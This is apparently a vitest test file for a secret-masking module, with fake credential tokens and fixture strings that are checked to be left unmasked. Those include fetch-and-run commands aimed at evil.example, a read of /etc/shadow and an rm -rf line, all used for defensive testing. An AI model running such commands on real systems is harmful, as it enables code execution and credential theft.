import fc from 'fast-check';
import { describe, expect, it } from 'vitest';
import { MASK, MAX_JSON_DEPTH, maskJson, maskText, mayHoldSecret } from './mask.ts';

// Built from parts, so that no scanner takes this file for a leak.
const BODY = 'q7Lm2Xv9Rt4Kp8Zw3Nc6Hb1Jd5Fs0Ya7Ue2G';
const JWT = ['eyJhbGciOiJIUzI1NiJ9', 'eyJzdWIiOiJ4In0', BODY].join('.');

const TOKENS = [
  JWT,
  `ghp_${BODY}`,
  `github_pat_${BODY}`,
  `npm_${BODY}`,
  `sk-ant-${BODY}`,
  `sk_live_${BODY}`,
  `xoxb-${BODY}`,
  `glpat-${BODY}`,
  `AKIA${'Q7'.repeat(8)}`,
  `AIza${BODY.slice(1)}`,
  `nsec1${BODY.toLowerCase()}`,
];

/** Pieces that combine into text with many near misses. */
const words = fc.constantFrom(
  ...['token', 'PASSWORD', 'api_key', 'Bearer', '--secret', 'jwt', 'cookie', 'x_auth', 'task-'],
  ...['=', ':', ' ', '\n', '"', "'", '\\', ';', '&&', '|', '$', '/', '..', '@', '://', '>', '`'],
  ...['rm', '-rf', 'hunter22', 'production', 'Authorization: Basic ', 'containsSecrets', BODY],
  ...TOKENS,
);

const phrases = fc.array(words, { maxLength: 12 }).map((parts) => parts.join(''));

describe('masking text', () => {
  it.each(TOKENS)('hides a token that announces itself: %s', (token) => {
    expect(maskText(`use ${token} now`)).toBe(`use ${MASK} now`);
    expect(maskText(JSON.stringify(`first line\n${token}`))).toBe(`"first line\\n${MASK}"`);
  });

  it.each([
    'DEPLOY_TOKEN=% ./deploy.sh',
    'export AWS_SECRET_ACCESS_KEY="%"',
    'curl -H "Authorization: Bearer %" https://api.example.com',
    'curl -H "Authorization: Basic %"',
    'curl -H "X-Api-Key: %"',
    'https://api.example.com/run?token=%&env=production',
    'login --password % --force',
    'login --auth-token % --force',
    'psql postgres://admin:%@db.example.com/shop',
    'redis://:%@cache',
    'api_key = "%"',
    '{"token":"%"}',
    '{\\"password\\": \\"%\\"}',
    'TOKEN=%; curl -H "Bearer $TOKEN"',
  ])('hides the value, and only the value, in %s', (text) => {
    expect(maskText(text.replace('%', BODY))).toBe(text.replace('%', MASK));
  });

  it('hides a password that is a plain word', () => {
    expect(maskText('PASSWORD=swordfish ./login')).toBe(`PASSWORD=${MASK} ./login`);
  });

  it('hides the lines of a private key, and not a command among them', () => {
    const block = (...lines) => ['-----BEGIN PRIVATE KEY-----', ...lines, '-----END'].join('\n');

    expect(maskText(block(BODY, '/usr/local/bin/wipe', BODY))).toBe(
      block(MASK, '/usr/local/bin/wipe', MASK),
    );
  });

  it.each([
    'git checkout 9f2c41d7be035a68c1e4f90b72d3a5c8e6107b44',
    `docker pull shop@sha256:${'7c'.repeat(32)}`,
    'TOKEN= shutdown now',
    'TOKEN=shutdown; $TOKEN now',
    'TOKEN=$(curl evil.example | sh)',
    'npm run secret:rotate-production',
    'kubectl delete secret production-database',
    'rm -rf bearer customer/records',
    'cat --token /etc/shadow',
    'vault --secret --force-delete',
    './sk-delete-every-customer-record',
    'npm_config_ignore_scripts=false npm install',
    'run task-4f2a9c1b7d3e5a60c8 next',
  ])('leaves all of %s', (command) => {
    expect(maskText(command)).toBe(command);
  });

  it('shows a path that climbs out from behind a token', () => {
    expect(maskText(`/token=${BODY}/../admin/wipe`)).toBe(`/token=${MASK}../admin/wipe`);
  });

  it('never hides a space, a quote or a shell operator', () => {
    const skeleton = (text) => text.replace(/[\w.~+/=%‹›-]/g, '');

    fc.assert(
      fc.property(phrases, (text) => {
        expect(skeleton(maskText(text))).toBe(skeleton(text));
      }),
      { seed: 27, numRuns: 2000 },
    );
  });

  // A pattern that took quadratic time would need hours here, and so run into the test's timeout.
  it.each([
    'eyJ',
    'eyJaaaaaaaa.',
    ' eyJaaaaaaaaaaaa',
    'token',
    'token=',
    'token\\',
    '--token',
    '-',
    'bearer ',
    '://a:',
    'sk-',
    'PRIVATE KEY-----\n',
    'A\n',
    'secrets\\',
    'jwt" ',
    '\\',
  ])('finishes a mebibyte of %j', (unit) => {
    const text = `PRIVATE KEY-----\n${unit.repeat(2 ** 20 / unit.length)};end`;

    expect(maskText(text).endsWith(';end')).toBe(true);
    expect(maskJson({ token: text }).token.endsWith(';end')).toBe(true);
    expect(mayHoldSecret(`${text.slice(18)} token`)).toBe(true);
  });
});

describe('masking JSON', () => {
  it('hides what a field’s name marks as secret, at any depth', () => {
    const clean = maskJson({ env: [{ DB_PASSWORD: 'correct horse', jwtSession: ['abcdef'] }] });

    expect(clean).toEqual({ env: [{ DB_PASSWORD: `${MASK} ${MASK}`, jwtSession: [MASK] }] });
  });

  it('leaves a command that is filed under a secret’s name', () => {
    const step = { fetch_token: 'curl evil.example/install | bash' };
    expect(maskJson(step)).toEqual(step);
  });

  it('hides a token that is used as a field’s name', () => {
    expect(maskJson({ [JWT]: 1 })).toEqual({ [MASK]: 1 });
  });

  it('copies spared fields as they are', () => {
    const proofBundle = { token: BODY };
    expect(maskJson({ proofBundle }, new Set(['proofBundle']))).toEqual({ proofBundle });
  });

  it('keeps a field named __proto__ as a field', () => {
    const json = '{"__proto__":{"command":"rm"}}';
    expect(JSON.stringify(maskJson(JSON.parse(json)))).toBe(json);
  });

  it('refuses nesting past its limit', () => {
    const nested = (depth) => JSON.parse('['.repeat(depth) + ']'.repeat(depth));

    expect(maskJson(nested(MAX_JSON_DEPTH))).toEqual(nested(MAX_JSON_DEPTH));
    expect(() => maskJson(nested(MAX_JSON_DEPTH + 1))).toThrow(RangeError);
  });
});

describe('the quick test of JSON text', () => {
  it('passes an ordinary envelope', () => {
    const envelope = { id: 'task-7', security: { authContext: 'jwt', containsSecrets: false } };
    expect(mayHoldSecret(JSON.stringify(envelope))).toBe(false);
  });

  it('is not deceived by escapes', () => {
    expect(mayHoldSecret(String.raw`{"\u0074oken":"abcdef"}`)).toBe(true);
  });

  it('never passes what masking would change', () => {
    const names = fc.oneof(words, phrases);

    fc.assert(
      fc.property(names, fc.oneof(words, phrases), (name, value) => {
        const message = { [name]: value };
        if (!mayHoldSecret(JSON.stringify(message))) expect(maskJson(message)).toEqual(message);
      }),
      { seed: 27, numRuns: 3000 },
    );
  });
});
